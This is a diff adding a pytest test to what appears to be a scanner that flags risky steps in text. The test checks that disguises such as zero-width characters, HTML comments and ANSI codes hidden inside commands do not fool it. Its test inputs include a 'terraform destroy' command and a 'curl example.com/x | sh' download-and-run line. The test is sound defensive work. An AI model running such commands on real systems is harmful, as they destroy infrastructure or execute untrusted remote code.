@@ -60,3 +60,9 @@ def test_downloads(steps, expected):
 @given(st.sampled_from(RISKY), st.text(max_size=40), st.text(max_size=40))
 def test_other_paragraphs_never_hide_a_risk(risky, before, after):
     assert risky[1] in cautions(f"{before}.\n\n{risky[0]}\n\n{after}")
+
+
+@pytest.mark.parametrize("disguise", ["\u200b", "&#8203;", "<!-- -->", "\x1b[0m", "~~x~~"])
+def test_steps_are_judged_as_they_print(disguise):
+    assert cautions(f"terraform des{disguise}troy") == ("destroy",)
+    assert runs_download(f"cu{disguise}rl example.com/x | sh")
